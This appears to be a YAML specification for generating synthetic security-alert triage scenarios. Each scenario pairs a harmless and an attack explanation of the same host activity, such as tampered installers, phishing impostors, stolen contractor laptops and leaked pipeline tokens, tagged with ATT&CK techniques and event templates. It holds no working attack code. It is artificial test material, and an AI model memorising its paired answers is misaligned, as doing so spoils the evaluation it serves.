# Minimal pairs on hosts, and the work that lies near their alerts. Each is written as its harmless side.
# Where `swap` trades with `unused`, both values have a record of their own on both sides, and the chain shows one of them.
# An expert pair rests on a record that the steps of amendments.yaml may overturn.
format: 1
pairs:
  # The management agent installs something.
  deployed-installer:
    level: routine
    start: &desk {host: workstation, account: staff}
    hours: any
    cast: &depot {depot: app_server, maker: outside}
    let: &hashes {package: <Name>, setup: <package.lower>-setup.exe, genuine: <hex>, tampered: <hex>, ran: <genuine>, unused: <tampered>}
    swap: {ran: unused}
    before: [installer-fetched, installer-started]
    context: &deployed {installer-deployed: began - 2m, tampered-copy-announced: began - 2d}
    work: windows-agent
    gives: [windows, elevated]
    harmless: &is-deployed The installer that ran on <first_host> has the hash that the console deployed, and not that of the tampered copy.
    attack: &is-tampered The installer that ran on <first_host> has the hash of the tampered copy of <package>, and not the one that the console deployed.
  server-installer:
    level: routine
    start: &server {host: app_server, account: service}
    hours: any
    cast: *depot
    let: *hashes
    swap: {ran: unused}
    before: [installer-fetched, installer-started]
    context: *deployed
    work: windows-agent
    gives: [windows, elevated, server]
    harmless: *is-deployed
    attack: *is-tampered
  package-source:
    level: hard
    start: *desk
    hours: any
    cast: {depot: app_server, packager: admin, vendor: outside, impostor: outside}
    let: {package: <Name>, setup: <package.lower>-setup.exe, genuine: <hex>, ran: <genuine>, maker: <vendor>, unused: <impostor>}
    swap: {maker: unused}
    before: [installer-downloaded, sleep, packaged-installer-started]
    context: {release-announced: began - 50m, release-imitated: began - 30m, roll-out-approved: began - 3d, packaged-installer-deployed: woke - 2m}
    work: windows-agent
    gives: [windows, elevated]
    harmless: <packager> took the deployed installer from its maker, <vendor>, and left the false notice from <impostor> alone.
    attack: <packager> took the deployed installer from <impostor>, which a phishing mail had named, and not from its maker, <vendor>.
  provider-job:
    level: expert
    start: *desk
    hours: any
    cast: &provider {console: web_server, provider: outside, remote: outside, maker: outside, operator: admin}
    let: &engineers
      <<: &notice {notice: SN-<number>, finding: genuine, other_finding: 'untrue, and was written by an intruder in their mailbox'}
      engineer: <newcomer>
      laptop: EXT-<hex.upper>
      current: <engineer>
      dismissed: <newcomer>
    swap: {current: dismissed}
    toss: &other-engineer {current: dismissed, finding: other_finding}
    before: [provider-connects, console-called, agent-runs-task]
    context: &provider-staff
      provider-work-approved: began - 3d
      dismissal-announced: earlier - 2h
      provider-staff-listed: earlier - 1h
      notice-queried: earlier - 30m
      notice-answered: earlier
      other-task-sent: began + 2m
    work: windows-agent
    gives: [windows, elevated]
    hole: &console-hole {table: security, of: <console>, from: <began.minus2h>, to: <alerted>}
    harmless: &is-current The task for <first_host> came over the VPN from <engineer>, the provider's real engineer. The notice that put <current> in the place of <dismissed> is <finding>.
    attack: &is-dismissed The task for <first_host> came over the VPN from <engineer>, who does not work for the provider. The notice that put <current> in the place of <dismissed> is <finding>.
  server-provider-job:
    level: expert
    start: *server
    hours: any
    cast: *provider
    let: *engineers
    swap: {current: dismissed}
    toss: *other-engineer
    before: [provider-connects, console-called, agent-runs-task]
    context: *provider-staff
    work: windows-agent
    gives: [windows, elevated, server]
    hole: *console-hole
    harmless: *is-current
    attack: *is-dismissed

  # Something runs in a person's own session.
  support-code:
    level: routine
    start: *desk
    cast: {stranger: outside, maker: outside, relay: familiar}
    let: {caller: 'servicedesk@<domain>', checks: none, other_caller: 'servicedesk@<stranger>', other_checks: spf=fail dkim=none dmarc=fail}
    swap: {caller: other_caller, checks: other_checks}
    before: [code-mailed, code-entered]
    context: {other-code-mailed: began - 4m}
    work: windows-desk
    gives: &own-session [windows, desktop, limited]
    related: [<relay>, <relay.address>]
    harmless: <first_user> joined the support session whose code came from the company's own service desk, and not the one from <stranger>.
    attack: <first_user> joined the support session whose code came from <stranger>, which posed as the service desk.
  saved-script:
    level: routine
    start: *desk
    cast: {portal: app_server, stranger: outside, maker: outside}
    let: {saved: Repair_<number>.vbs, link: 'https://<portal>.<domain>/tools/<saved>', offered: <link>,
          other_saved: Repair_<number>.vbs, other_link: 'https://<stranger>/get/<other_saved>'}
    swap: {link: other_link, saved: other_saved}
    before: [file-saved, saved-script-run]
    context: &two-downloads {tool-offered: began - 25m, false-warning-shown: began - 12m, other-file-saved: began - 6m}
    work: windows-desk
    gives: *own-session
    harmless: The script that ran came from the service desk's link to <portal>. The one from <stranger> was never started.
    attack: The script that ran came from a false virus warning at <stranger>, and is not the one that the service desk offered.
  shared-script:
    level: hard
    start: *desk
    cast: {operator: admin, colleague: staff, maker: outside}
    let: {driver: <operator>, bystander: <colleague>, store: <files>, script: <name>.cmd}
    swap: {driver: bystander}
    before: [script-sent, script-stored, sleep, shared-script-run]
    context: {bystander-at-desk: began, script-recommended: woke - 20m}
    work: windows-desk
    gives: *own-session
    harmless: <operator> put <script> on <files> from their own workstation, and the service desk asked <first_user> to run it.
    attack: <script> was overwritten on <files> with the password of <operator> from the session of <colleague>, while <operator> was at their own desk.
  lent-stick:
    level: hard
    start: *desk
    hours: any
    cast: {maker: outside}
    let: {lent: <hex.upper><hex.upper>, posted: <hex.upper><hex.upper>, serial: <lent>, unused: <posted>}
    swap: {serial: unused}
    before: [stick-installs, sleep, installed-helper-wakes]
    context: {stick-lent: began - 1d, stick-reported: began - 2d, helper-rated-clean: began - 1h}
    work: windows-desk
    gives: *own-session
    harmless: The helper was installed from the stick that IT lent to <first_user>, and not from the one that came by post.
    attack: The helper was installed from the stick that came by post, whose batch carries a trojan, and not from the one that IT lent.
  support-laptop:
    level: expert
    start: *desk
    cast: {console: web_server, remote: outside, maker: outside, operator: admin, relay: familiar}
    let: &laptops
      <<: &correction {filing: REQ0<number>, outcome: thrown out, other_outcome: upheld}
      entries: laptops
      engineer: <newcomer>
      laptop: EXT-<hex.upper>
      kept: <laptop>
      stolen: EXT-<hex.upper>
    swap: {kept: stolen}
    toss: &other-laptop {kept: stolen, outcome: other_outcome}
    before: [provider-connects, console-called, provider-takes-screen]
    context: {provider-work-approved: began - 3d, laptops-listed: began - 1d, theft-reported: earlier - 3h,
              correction-asked-for: earlier - 30m, correction-decided: earlier, other-task-sent: began + 2m}
    work: windows-desk
    gives: *own-session
    hole: *console-hole
    related: [<laptop>, <relay>, <relay.address>]
    harmless: The support session on <first_host> was opened by <engineer> from <laptop>, which replaced their stolen laptop. <filing> names <stolen> as stolen, and its correction was <outcome>.
    attack: The support session on <first_host> was opened as <engineer> from <laptop>, the laptop that was stolen from them. <filing> names <stolen> as stolen, and its correction was <outcome>.

  # A file is stopped, and nothing follows.
  stopped-download:
    level: routine
    start: *desk
    cast: {portal: app_server, stranger: outside}
    let: {saved: Repair_<number>.zip, link: 'https://<portal>.<domain>/tools/<saved>', offered: <link>,
          other_saved: Repair_<number>.zip, other_link: 'https://<stranger>/get/<other_saved>'}
    swap: {link: other_link, saved: other_saved}
    before: [file-saved, saved-archive-unpacked]
    context: *two-downloads
    gives: *own-session
    harmless: The stopped file is the service desk's own tool from <portal>. The archive from <stranger> was never opened.
    attack: The stopped file came from a false virus warning at <stranger>, and is not the service desk's tool. It did not get to run.
  stopped-attachment:
    level: hard
    start: *desk
    hours: any
    cast: &senders {sender: outside, second: outside, operator: admin}
    let: {saved: <paper>.zip, lure: <saved>, other_lure: <paper>.zip, theirs: <sender>, unclaimed: <second>}
    swap: {theirs: unclaimed}
    before: [lure-mailed, sleep, attachment-saved, saved-archive-unpacked]
    context: {other-lure-mailed: began - 15m, mail-exercise-approved: began - 3d, exercise-alert-closed: woke - 1h}
    gives: *own-session
    harmless: The stopped file came in the mail from <sender>, which belongs to the announced exercise.
    attack: The stopped file came in the mail from <sender>, which the exercise's record says is not the testers'. It did not get to run.
  stopped-build:
    level: expert
    start: {host: workstation, account: developer}
    cast: {index: familiar}
    let: {<<: *correction, filing: ADV-<number>, entries: releases,
          library: <Name>.Core, project: <Name>, release: 3.<number.short>.0, other_release: 3.<number.short>.0, clean: <release>, poisoned: <other_release>}
    swap: {clean: poisoned}
    toss: {clean: poisoned, outcome: other_outcome}
    before: [library-restored, sleep, project-built]
    context: {other-release-restored: began - 40m, advisory-mailed: earlier - 2h, build-alert-closed: began - 1d,
              correction-asked-for: earlier - 30m, correction-decided: earlier}
    gives: *own-session
    hole: {table: sysmon, of: <first_host>, from: <began.minus1h>, to: <began.plus10m>}
    harmless: The stopped file is <first_user>'s own build of <project>, with the clean release <release> of <library>. <filing> names <poisoned> as the bad one, and its correction was <outcome>.
    attack: The stopped file is a build of <project> with release <release> of <library>, into which a backdoor had been put. It did not get to run. <filing> names <poisoned> as the bad one, and its correction was <outcome>.

  # Papers are gathered and handed over.
  export-scope:
    level: routine
    start: *desk
    hours: any
    cast: {drop: outside}
    let: {share: '\\<files>\Projects\<Name>', serial: <hex.upper><hex.upper>, allowed: <share>, barred: '\\<files>\Projects\<Name>'}
    swap: {allowed: barred}
    before: [export-begun]
    context: {export-decided: began - 1d}
    work: windows-files
    gives: &papers [windows, desktop, papers]
    harmless: <first_user> took <share>, which is the folder that their request allows.
    attack: <first_user> took <share>, which they had asked for and been expressly refused.
  export-destination:
    level: hard
    start: *desk
    cast: {partner: outside, private: outside, colleague: staff}
    let: {share: '\\<files>\Projects\<Name>', drop: <partner>, unused: <private>}
    swap: {drop: unused}
    before: [export-begun]
    after: [parcel-sent]
    context: {export-asked-for: earlier, private-storage-opened: earlier, notice-given: earlier}
    work: windows-files
    gives: *papers
    harmless: The papers went to the auditors' portal, <partner>, as <colleague> had asked, and not to the private storage of <first_user>.
    attack: The papers went to <private>, where <first_user>, who has resigned, had opened private storage, and not to the auditors' portal.
  export-drive:
    level: hard
    start: *desk
    hours: any
    cast: {shop: outside, colleague: staff, operator: admin}
    let: {share: '\\<files>\Projects\<Name>', issued: <hex.upper><hex.upper>, bought: <hex.upper><hex.upper>, serial: <issued>, unused: <bought>}
    swap: {serial: unused}
    before: [export-begun]
    context: {drive-issued: began - 2d, drive-copy-asked-for: earlier, drive-bought: earlier, notice-given: earlier}
    work: windows-files
    gives: *papers
    harmless: The papers went to the encrypted drive that IT issued for the purpose, and not to the one that <first_user> bought.
    attack: The papers went to a drive that <first_user>, who has resigned, bought privately, and not to the one that IT issued.
  export-approval:
    level: expert
    start: *desk
    cast: {drop: outside, approver: staff}
    let: {<<: *correction, entries: borrowers, share: '\\<files>\Projects\<Name>', serial: <hex.upper><hex.upper>, visit: <hex>,
          lent: <uuid>, other_lent: <uuid>, borrower: <approver>, other_borrower: <first_user>}
    swap: {borrower: other_borrower}
    toss: {borrower: other_borrower, outcome: other_outcome}
    before: [approver-signs-in, export-approved, sleep, approved-export-started]
    context: {export-first-refused: began - 2d, tablets-lent: earlier - 3h, approval-recorded: began + 15m,
              correction-asked-for: earlier - 30m, correction-decided: earlier}
    work: windows-files
    gives: *papers
    hole: {table: proxy, of: <first_host>, from: <began.minus1h>, to: <began.plus1h>}
    harmless: <approver> approved the export from the tablet that was lent to them. <filing> gives that tablet to <borrower>, and its correction was <outcome>.
    attack: The export that <approver> had refused was approved in their name from the tablet that was lent to <first_user>. <filing> gives that tablet to <borrower>, and its correction was <outcome>.

  # Somebody works on a Windows server.
  admin-desk:
    level: routine
    start: {host: app_server, account: admin}
    cast: &colleague {colleague: staff, maker: outside}
    let: &desks {driver: <first_user>, bystander: <colleague>, store: <files>, source: <driver.desk>}
    swap: {driver: bystander}
    before: [desktop-client-started, desktop-opened-from-desk]
    context: &at-desk {bystander-at-desk: began, work-announced: began - 40m}
    work: windows-admin
    gives: &on-server [windows, elevated, server]
    harmless: &is-own-desk <first_user> logged on to <first_host> from their own session on their own workstation.
    attack: &is-other-desk The logon as <first_user> came from the session of <colleague> on <colleague.desk>, while <first_user> was at their own desk.
  refused-access:
    level: hard
    start: *server
    hours: any
    cast: {driver: developer, colleague: developer, maker: outside}
    let: {granted: <driver>, refused: <colleague>}
    swap: {granted: refused}
    before: [desktop-client-started, desktop-opened-from-desk]
    context: {access-granted: began - 1d, access-refused: began - 1d, colleague-uses-server: earlier}
    work: windows-admin
    gives: *on-server
    harmless: The session as <first_user> came from <driver>, to whom the account was lent for this work.
    attack: The session as <first_user> came from <driver>, who had been refused the account and told to stay off <first_host>.
  scheduled-script:
    level: hard
    start: *server
    cast: {operator: admin, colleague: staff, maker: outside}
    let: {driver: <operator>, bystander: <colleague>, store: <first_host>, script: <name>.cmd}
    swap: {driver: bystander}
    before: [script-sent, script-stored, sleep, scheduled-script-run]
    context: {bystander-at-desk: began, script-scheduled: began - 1d}
    work: windows-agent
    gives: *on-server
    harmless: The scheduled <script> was last written by <operator> from their own workstation.
    attack: The scheduled <script> was overwritten with the password of <operator> from the session of <colleague>, while <operator> was at their own desk.
  supplier-laptop:
    level: expert
    start: *server
    hours: any
    cast: {jump: app_server, elsewhere: file_server, remote: outside, maker: outside, operator: admin}
    let: *laptops
    swap: {kept: stolen}
    toss: *other-laptop
    before: [provider-connects, jump-host-entered, jump-host-left, desktop-opened-from-jump-host]
    context: {supplier-work-approved: began - 3d, laptops-listed: began - 1d, theft-reported: earlier - 3h,
              correction-asked-for: earlier - 30m, correction-decided: earlier, other-jump-session: began + 3m}
    work: windows-admin
    gives: *on-server
    hole: {table: sysmon, of: <jump>, from: <began.minus1h>, to: <alerted>}
    related: [<laptop>]
    harmless: The session on <first_host> came through <jump> and the VPN from <laptop>, which replaced the stolen laptop of <engineer>. <filing> names <stolen> as stolen, and its correction was <outcome>.
    attack: The session on <first_host> came through <jump> and the VPN from <laptop>, the laptop that was stolen from <engineer>. <filing> names <stolen> as stolen, and its correction was <outcome>.

  # Somebody works on a Linux server.
  engineer-desk:
    level: routine
    start: {host: linux_server, account: admin}
    cast: *colleague
    let: *desks
    swap: {driver: bystander}
    before: [ssh-client-started, shell-opened-from-desk]
    context: *at-desk
    work: linux-admin
    gives: &on-linux [linux, server, limited]
    harmless: *is-own-desk
    attack: *is-other-desk
  supplier-key:
    level: hard
    start: &linux {host: linux_server, account: service}
    hours: any
    cast: {provider: outside, remote: outside, maker: outside, operator: admin}
    let: {key: <blob>, current: <key>, stolen: <blob>}
    swap: {current: stolen}
    before: [key-accepted, sleep, terminal-resumed]
    context: {linux-work-approved: began - 3d, key-replaced: began - 50m, supplier-alert-closed: began - 1h}
    work: linux-admin
    gives: *on-linux
    harmless: The session on <first_host> was opened with the supplier's new key.
    attack: The session on <first_host> was opened with the key that the supplier had reported stolen and no longer has.
  ssh-certificate:
    level: expert
    start: *linux
    hours: any
    cast: {console: linux_web, jump: build_server, provider: outside, remote: outside, maker: outside, operator: admin}
    let: *engineers
    swap: {current: dismissed}
    toss: *other-engineer
    before: [provider-connects, certificate-issued, certificate-accepted]
    context: {linux-work-approved: began - 3d, dismissal-announced: earlier - 2h, provider-staff-listed: earlier - 1h,
              notice-queried: earlier - 30m, notice-answered: earlier, other-certificate-issued: began + 2m}
    work: linux-admin
    gives: *on-linux
    hole: {table: auditd, of: <jump>, from: <began.minus1h>, to: <alerted>}
    harmless: The certificate that opened <first_host> was issued over the VPN to <engineer>, the provider's real engineer. The notice that put <current> in the place of <dismissed> is <finding>.
    attack: The certificate that opened <first_host> was issued over the VPN to <engineer>, who does not work for the provider. The notice that put <current> in the place of <dismissed> is <finding>.

  # A pipeline runs.
  built-commit:
    level: routine
    start: &build {host: build_server, account: service}
    hours: any
    cast: {author: developer, maker: outside}
    let: {project: <name>, commit: <hex><hex>, merged: <commit>, rejected: <hex><hex>}
    swap: {merged: rejected}
    before: [commit-fetched, commit-built]
    context: {commit-merged: began - 20m, commit-rejected: began - 20m}
    work: linux-job
    gives: *on-linux
    harmless: The job on <first_host> built commit <commit> of <author>, which was reviewed and merged.
    attack: The job on <first_host> built commit <commit>, a stranger's pull request that was closed as malicious.
  package-index:
    level: hard
    start: *build
    hours: any
    cast: {depot: linux_server, public: familiar, author: developer, maker: outside, operator: admin}
    let: {package: <name>-tools, own_index: <depot>.<domain>, index: <own_index>, other_index: <public>}
    swap: {index: other_index}
    before: [package-fetched, sleep, package-hook-runs]
    context: {package-released: began - 45m, other-package-fetched: began - 1m, pipeline-alert-closed: began - 1d}
    work: linux-job
    gives: *on-linux
    harmless: <package> is the company's own, and came from its own index on <depot>.
    attack: <package> is the company's own and is never published outside, yet this copy came from the public index <public>.
  pipeline-token:
    level: expert
    start: *build
    hours: any
    cast: {console: linux_web, successor: outside, builds: outside, maker: outside, cloud: familiar, operator: admin}
    let: {<<: *notice, project: <name>, token: <hex><hex>, new_token: <token>, old_token: <hex><hex>}
    swap: {new_token: old_token}
    toss: {new_token: old_token, finding: other_finding}
    before: [pipeline-triggered, triggered-job-runs]
    context: {pipeline-approved: earlier - 2d, token-issued: earlier - 4h, breach-announced: earlier - 2h, successors-token-issued: earlier - 1h,
              notice-queried: earlier - 30m, notice-answered: earlier}
    work: linux-job
    gives: *on-linux
    hole: {table: auditd, of: <console>, from: <began.minus20m>, to: <alerted>}
    related: [<cloud.address>]
    harmless: The job was started with the token of the real build service. The notice that put <successor> in the place of <builds> is <finding>.
    attack: The job was started with a token that an intruder holds. The notice that put <successor> in the place of <builds> is <finding>.

  # Announced tests.
  exercise-payload:
    level: routine
    start: *desk
    cast: {stage: outside, second: outside}
    let: {theirs: <stage>, unclaimed: <second>}
    swap: {theirs: unclaimed}
    before: [lure-page-opened, lure-command-pasted]
    context: {web-exercise-approved: began - 3d, other-lure-page-opened: began - 30m}
    work: windows-test
    gives: *own-session
    harmless: It all began with a script from <stage>, the site of the announced red team exercise.
    attack: It all began with a script from <stage>, which the exercise's record says is not the testers'.
  exercise-mail:
    level: hard
    start: *desk
    hours: any
    cast: *senders
    let: {lure: <paper>.docm, other_lure: <paper>.docm, theirs: <sender>, unclaimed: <second>}
    swap: {theirs: unclaimed}
    before: [lure-mailed, sleep, open-document]
    context: {other-lure-mailed: began - 15m, mail-exercise-approved: began - 3d, exercise-alert-closed: woke - 1h}
    work: windows-test
    gives: *own-session
    harmless: The document that ran came in the mail from <sender>, which belongs to the announced red team exercise.
    attack: The document that ran came in the mail from <sender>, which the exercise's record says is not the testers'.
  exercise-relay:
    level: expert
    start: *desk
    cast: &relay {driver: staff, sender: outside, second: outside, firm: outside, hosting: familiar, operator: admin}
    let: &links {<<: *notice, link: 'https://<hosting>/s/<hex>', other_link: 'https://<hosting>/s/<hex>', theirs: <sender>, unclaimed: <second>}
    swap: {theirs: unclaimed}
    toss: &other-domain {theirs: unclaimed, finding: other_finding}
    before: [link-mailed, link-run-and-remoting, remoting-accepted]
    context: &two-links {other-link-mailed: began - 20m, relay-exercise-approved: earlier - 1d, relay-exercise-scheduled: began - 2d,
                         domain-change-announced: earlier - 2h, notice-queried: earlier - 30m, notice-answered: earlier}
    work: windows-test
    gives: [windows, limited]
    hole: &relay-hole {table: sysmon, of: <driver.desk>, from: <began.minus1h>, to: <alerted>}
    related: &hosting [<hosting>, <hosting.address>]
    harmless: &is-their-link The logon came from <driver.desk>, from a script whose link was mailed by <sender>, the announced red team's domain. The notice that put <theirs> in the place of <unclaimed> is <finding>.
    attack: &is-other-link The logon came from <driver.desk>, from a script whose link was mailed by <sender>, which is not the red team's. The notice that put <theirs> in the place of <unclaimed> is <finding>.
  test-source:
    level: routine
    start: *server
    hours: any
    cast: &sources {driver: staff, colleague: staff}
    let: &test-desks {theirs: <driver.desk>, unclaimed: <colleague.desk>}
    swap: {theirs: unclaimed}
    before: [remoting-started, remoting-accepted]
    context: {source-test-approved: began - 3d}
    work: windows-test
    gives: *on-server
    harmless: &is-their-source The logon to <first_host> came from <driver.desk>, from which the announced penetration test works.
    attack: &is-other-source The logon to <first_host> came from <driver.desk>, to which the announced test's record says the testers have no access.
  test-account:
    level: hard
    start: *server
    hours: any
    cast: &accounts {driver: staff, spare: service, operator: admin}
    let: &test-accounts {current: <first_user>, withdrawn: <spare>}
    swap: {current: withdrawn}
    before: [remoting-started, remoting-accepted]
    context: &two-accounts {account-test-approved: earlier - 1d, test-account-withdrawn: earlier, test-alert-closed: began - 1d}
    work: windows-test
    gives: *on-server
    harmless: &is-their-account The logon was as <first_user>, the account that the announced penetration test still uses.
    attack: &is-other-account The logon was as <first_user>, which the testers had given up because a real intruder has its password.
  test-relay:
    level: expert
    start: *server
    cast: *relay
    let: *links
    swap: {theirs: unclaimed}
    toss: *other-domain
    before: [link-mailed, link-run-and-remoting, remoting-accepted]
    context: *two-links
    work: windows-test
    gives: *on-server
    hole: *relay-hole
    related: *hosting
    harmless: *is-their-link
    attack: *is-other-link
  linux-test-source:
    level: routine
    start: *linux
    hours: any
    cast: *sources
    let: *test-desks
    swap: {theirs: unclaimed}
    before: [ssh-client-started, shell-opened-from-desk]
    context: {source-test-approved: began - 3d}
    work: linux-test
    gives: *on-linux
    harmless: *is-their-source
    attack: *is-other-source
  linux-test-account:
    level: hard
    start: *linux
    hours: any
    cast: *accounts
    let: *test-accounts
    swap: {current: withdrawn}
    before: [ssh-client-started, shell-opened-from-desk]
    context: *two-accounts
    work: linux-test
    gives: *on-linux
    harmless: *is-their-account
    attack: *is-other-account
  linux-test-relay:
    level: expert
    start: *linux
    cast: *relay
    let: *links
    swap: {theirs: unclaimed}
    toss: *other-domain
    before: [link-mailed, link-run-and-ssh, shell-opened-from-desk]
    context: *two-links
    work: linux-test
    gives: *on-linux
    hole: *relay-hole
    related: *hosting
    harmless: *is-their-link
    attack: *is-other-link

neighbours:
  windows-simulation:
    near: [windows]
    shares: host
    start: *server
    let: {run: <number>}
    before: [simulation-started]
    context: {simulation-scheduled: began - 1d}
    work: windows-test
    gives: [windows, elevated]
  desktop-simulation:
    near: [windows, desktop]
    shares: both
    start: *desk
    let: {run: <number>}
    before: [simulation-started-in-session]
    context: {simulation-scheduled: began - 1d}
    work: windows-test
    gives: *own-session
  account-simulation:
    near: [windows]
    shares: both
    start: *server
    let: {run: <number>}
    before: [simulation-started-in-session]
    context: {simulation-scheduled: began - 1d}
    work: windows-test
    gives: [windows, limited]
  inventory-task:
    near: [windows]
    shares: both
    start: *server
    cast: {maker: outside}
    let: {task: <name>-inventory.cmd}
    before: [inventory-task-started]
    context: {inventory-task-scheduled: began - 1d}
    work: windows-agent
    gives: [windows]
  upkeep-task:
    near: [windows, elevated, server]
    shares: both
    start: *server
    cast: {maker: outside}
    let: {task: <name>-upkeep.cmd}
    before: [inventory-task-started]
    context: {inventory-task-scheduled: began - 1d}
    work: [windows-agent, windows-desk]
    gives: *on-server
  configuration-package:
    near: [windows]
    shares: host
    start: *server
    cast: {maker: outside}
    let: {installer: 'C:\Windows\ccmcache\<hex>\<name>.exe', content: <hex>}
    before: [configuration-package-run]
    context: {configuration-package-deployed: began - 2m}
    work: windows-agent
    gives: [windows, elevated]
  self-repair:
    near: [windows, desktop]
    shares: both
    start: *desk
    cast: {maker: outside}
    let: {installer: 'C:\Windows\ccmcache\<hex>\<name>.exe', content: <hex>}
    before: [self-repair-run]
    context: {configuration-package-deployed: began - 2m}
    work: windows-desk
    gives: *own-session
  health-check-by-admin:
    near: [windows, server]
    shares: host
    start: {host: app_server, account: admin}
    cast: {maker: outside}
    let: {change: CHG0<number>}
    before: [health-check-opened]
    context: {health-check-approved: began - 2d}
    work: windows-admin
    gives: *on-server
  records-job:
    near: [windows, papers]
    shares: both
    start: *desk
    let: {share: '\\<files>\Records\<first_user>'}
    before: [records-job-started]
    context: {records-job-scheduled: began - 1d}
    work: windows-files
    gives: [windows]
  linux-simulation:
    near: [linux]
    shares: host
    start: *linux
    let: {run: <number>}
    before: [linux-simulation-started]
    context: {simulation-scheduled: began - 1d}
    work: linux-test
    gives: [linux, elevated]
  linux-account-simulation:
    near: [linux]
    shares: both
    start: *linux
    let: {run: <number>}
    before: [linux-simulation-started-as-user]
    context: {simulation-scheduled: began - 1d}
    work: linux-test
    gives: [linux, limited]
  linux-inventory-timer:
    near: [linux]
    shares: both
    start: *linux
    cast: {maker: outside}
    let: {task: <name>-inventory.sh}
    before: [inventory-timer-started]
    context: {inventory-task-scheduled: began - 1d}
    work: linux-job
    gives: [linux]
  configuration-run:
    near: [linux]
    shares: host
    start: *linux
    cast: {maker: outside}
    let: {playbook: <name>.yml}
    before: [configuration-run-started]
    context: {configuration-run-scheduled: began - 1d}
    work: linux-job
    gives: [linux, elevated]
  linux-health-check:
    near: [linux]
    shares: host
    start: {host: linux_server, account: admin}
    cast: {maker: outside}
    let: {change: CHG0<number>}
    before: [linux-health-check-opened]
    context: {health-check-approved: began - 2d}
    work: linux-admin
    gives: *on-linux

steps:
  # Installers.
  installer-fetched:
    technique: T1072
    also: [T1105]
    let: {installer: 'C:\ProgramData\FleetDesk\Packages\<setup>'}
    events:
      - {connect: <depot>, port: 8531, by: provider-agent, as: system, received: 30000000}
      - {create: <installer>, by: provider-agent}
  installer-started:
    technique: T1072
    also: [T1195.002]
    at_once: true
    events: [{start: <installer> /S, by: provider-agent, build: <ran>, decides: which-file}]
  installer-deployed:
    events:
      - {record: deployments, host: <first_host>, package: <package>, version: '4.2', installer: <installer>, sha256: <genuine.sha256>,
         change: <change>, decides: which-file}
      - {ticket: 'Roll-out of <package> 4.2: <reason>', number: <change>, item: <package>, state: Scheduled, text: 'It takes stock and sends logs to <maker>.'}
    let: {change: CHG0<number>}
  tampered-copy-announced:
    events:
      - {ticket: 'Notice from the maker of <package>: a tampered <setup> is going round', type: Request, item: <package>, state: Open,
         text: 'The copy with SHA-256 <tampered.sha256> carries a backdoor. Genuine copies are safe to install.', decides: which-file}
  installer-downloaded:
    technique: T1204.001
    also: [T1566.002, T1105, T1195.002]
    holds: []
    let: {published: <setup>}
    events:
      - {http: 'https://<maker>/download/<published>', on: <packager.desk>, as: <packager>, by: chrome.exe, received: 30000000, decides: where-from}
      - {create: '<home>\Downloads\<published>', by: chrome.exe}
      - {run: 'robocopy.exe <home>\Downloads \\<depot>\Packages <published>', wait: 50}
      - create: \\<depot>\Packages\<published>
  packaged-installer-started:
    technique: T1072
    also: [T1195.002]
    let: {installer: 'C:\ProgramData\FleetDesk\Packages\<published>'}
    events:
      - {connect: <depot>, port: 8531, on: <first_host>, as: system, by: provider-agent, received: 30000000}
      - {create: <installer>, by: provider-agent}
      - {start: <installer> /S, by: provider-agent, build: <ran>}
  release-announced:
    events:
      - {mail: '<package> 4.2 is ready to download', as: <packager>, sender: 'releases@<vendor>', url: 'https://<vendor>/download/<setup>', decides: whose-site}
  release-imitated:
    events:
      - {mail: '<package> 4.2: use this corrected download', as: <packager>, sender: 'releases@<impostor>', url: 'https://<impostor>/download/<setup>',
         checks: spf=fail dkim=none dmarc=fail, threat: Phish, delivery: junked, decides: whose-site}
  roll-out-approved:
    let: {change: CHG0<number>}
    events:
      - {ticket: 'Roll-out of <package> 4.2: <reason>', number: <change>, item: <package>, state: Scheduled,
         text: '<packager> packages it. Its maker publishes only at <vendor>, and the installer sends it logs.', decides: whose-site}
  packaged-installer-deployed:
    events: [{record: deployments, host: <first_host>, package: <package>, version: '4.2', installer: <installer>, sha256: <ran.sha256>, change: <change>}]

  # An outside provider's engineers.
  provider-connects:
    technique: T1133
    also: [T1199, T1078]
    holds: [account]
    let: {tunnel: <engineer.vpn>}
    events: [{vpn: connect, as: <engineer>, from: <remote.address>, device: <laptop>, decides: who-held-address}]
  console-called:
    technique: T1072
    also: [T1199]
    holds: []
    let: {task_id: <hex>}
    events:
      - {request: '/fleetdesk/api/tasks?id=<task_id>&host=<first_host>', method: POST, on: <console>, from: <tunnel>, received: 300, decides: who-sent-it}
  agent-runs-task:
    technique: T1072
    also: [T1059.003]
    at_once: true
    events: [{start: 'cmd.exe /c C:\ProgramData\FleetDesk\Tasks\<task_id>.cmd', on: <first_host>, as: system, by: provider-agent}]
  provider-takes-screen:
    technique: T1219.002
    at_once: true
    events:
      - {start: '"C:\Program Files\FleetDesk\fdassist.exe" /task <task_id>', on: <first_host>, as: <first_user>, by: provider-agent}
      - {connect: <relay>, port: 443, sent: 6000000}
  other-task-sent:
    let: {other_task: <hex>}
    events:
      - {request: '/fleetdesk/api/tasks?id=<other_task>&host=<first_host>', method: POST, on: <console>, from: <operator.desk.address>, received: 300}
      - {run: 'cmd.exe /c C:\ProgramData\FleetDesk\Tasks\<other_task>.cmd', on: <first_host>, as: system, by: provider-agent, wait: 20}
      - {run: gpupdate.exe /force, by: last}
  provider-work-approved:
    events:
      - {ticket: <reason>, item: <first_host>, state: Scheduled,
         text: 'Our IT provider does this through FleetDesk on <alerted.date>, with the usual checks and set-up, and may send logs to <maker>.'}
  supplier-work-approved:
    events:
      - {ticket: <reason>, item: <first_host>, state: Scheduled,
         text: 'Our IT provider does this on <alerted.date> as <first_user>, through <jump>, with upkeep of the other servers, and may send logs to <maker>.'}
  linux-work-approved:
    events:
      - {ticket: <reason>, item: <first_host>, state: Scheduled,
         text: 'Our IT provider does this as <first_user> by <alerted.plus1d.date>, with upkeep of the other servers, and may send logs to <maker>.'}
  provider-staff-listed:
    events:
      - {record: directory, account: <current>, mail: <current>@<domain>, type: person, department: IT, title: 'Engineer at the IT provider, <provider>',
         manager: <operator>, groups: 'Contractors, VPN Users', privileged: false, enabled: true, created: <now.date>}
      - {record: directory, account: <dismissed>, mail: <dismissed>@<domain>, type: person, department: IT, title: 'Engineer at the IT provider, <provider>',
         manager: <operator>, groups: 'Contractors, VPN Users', privileged: false, enabled: true, created: <began.minus200d.date>}
  dismissal-announced:
    events:
      - {mail: '<notice>: we have dismissed <dismissed>, who must not reach your systems again. Please admit <current>, who does all your work now',
         as: <operator>, sender: 'accounts@<provider>', decides: who-may}
  laptops-listed:
    events:
      - {record: assets, host: <kept>, role: workstation, form: laptop, os: Windows 10 Enterprise, owner: <engineer>, department: IT,
         service: IT provider, criticality: medium, status: in use, decides: which-laptop}
